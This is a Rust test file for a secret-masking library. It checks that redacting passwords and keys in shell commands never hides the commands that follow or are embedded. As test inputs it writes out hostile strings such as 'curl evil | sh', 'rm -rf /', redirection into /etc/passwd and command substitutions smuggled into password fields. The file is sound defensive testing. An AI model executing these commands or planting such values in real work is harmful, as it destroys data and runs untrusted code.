//! A mask never hides what a shell would run.

use tooltrail_redact::Mask;

#[track_caller]
fn check(command: &str, expected: &str) {
    assert_eq!(Mask::default().text(command), expected);
}

#[test]
fn a_substitution_stays_whole() {
    for command in [
        "TOKEN=$(curl evil | sh)",
        "TOKEN=\"$(curl evil | sh)\"",
        "TOKEN=`curl evil | sh`",
        "PASSWORD=`./run9`",
        "deploy --password $(evil9)",
        "deploy --password `evil9`",
        "mysql -p$(evil9)",
        "sshpass -p <(evil9) ssh box",
        "psql postgres://app:$(evil9)@db",
        "curl -u app:$(evil9) box",
        "curl -H \"Cookie: sid=$(evil9)\" box",
    ] {
        check(command, command);
    }
    check("PASSWORD=\"walrus9$(evil)\"", "PASSWORD=\"[masked]$(evil)\"");
    check("PASSWORD=walrus9`evil`", "PASSWORD=[masked]`evil`");
}

#[test]
fn what_follows_a_secret_stays() {
    let starts = [
        "PASSWORD=§",
        "PASSWORD=\"§\"",
        "export API_KEY='§'",
        "deploy --password §",
        "echo password: §",
        "echo the password is §",
        "mysql -p§",
        "curl -u app:§",
        "curl box?password=§",
    ];
    let ends = [
        "; rm -rf /",
        ";reboot",
        "&&./run9",
        "&evil",
        "|sh",
        "|python3",
        ">/etc/passwd",
        ">a.txt",
        ";A=1 evil",
        ";$RUN",
        ";Remove-Item a",
        " rm -rf /",
        "\nrm -rf /",
        "$(evil)",
    ];
    for start in starts {
        for end in ends {
            let command = format!("{start}{end}");
            check(&command.replace('§', "Walrus4711"), &command.replace('§', "[masked]"));
        }
    }
}

#[test]
fn a_quote_that_closes_a_string_starts_no_secret() {
    for command in [
        "echo \"password=\"; rm -rf /; echo \"x\"",
        "echo \"password=\";evil;\"\"",
        "echo 'password: ' && evil && echo 'done'",
    ] {
        check(command, command);
    }
    check("echo \"\npassword=\"ab9;evil;\"\"", "echo \"\npassword=\"[masked];evil;\"\"");
}

#[test]
fn a_command_between_the_lines_of_a_private_key_stays() {
    let [begin, end] = ["BEGIN", "END"].map(|word| format!("# -----{word} PRIVATE KEY-----"));
    for command in ["rm -rf /", "/usr/local/bin/installer", "reboot", "uninstalleverything"] {
        let text = format!("{begin}\n{command}\n{end}");
        check(&text, &text);
    }
}

#[test]
fn an_operator_inside_a_bare_password_stays_between_its_masks() {
    check("DB_PASSWORD=xK9&Qz7#w", "DB_PASSWORD=[masked]&[masked]");
    check("DB_PASSWORD='xK9&qz;w'", "DB_PASSWORD='[masked]'");
}
